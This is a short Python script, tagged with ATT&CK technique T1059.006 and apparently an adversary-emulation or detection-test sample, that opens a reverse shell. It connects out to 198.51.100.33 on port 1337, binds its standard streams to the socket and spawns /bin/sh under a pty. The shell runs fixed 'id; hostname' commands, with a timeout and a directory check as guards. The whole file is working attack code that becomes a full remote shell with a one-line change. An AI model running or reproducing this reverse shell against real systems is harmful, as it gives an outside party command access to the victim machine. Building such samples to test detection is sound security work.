#!/usr/bin/env python3
# T1059.006: attaches a terminal, with fixed commands, to an outbound socket.
import os
import pty
import signal
import socket
import sys
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
signal.alarm(10)
s = socket.create_connection(("198.51.100.33", 1337), 5)
for fd in (0, 1, 2):
    os.dup2(s.fileno(), fd)
pty.spawn(["/bin/sh", "-c", "id; hostname"])
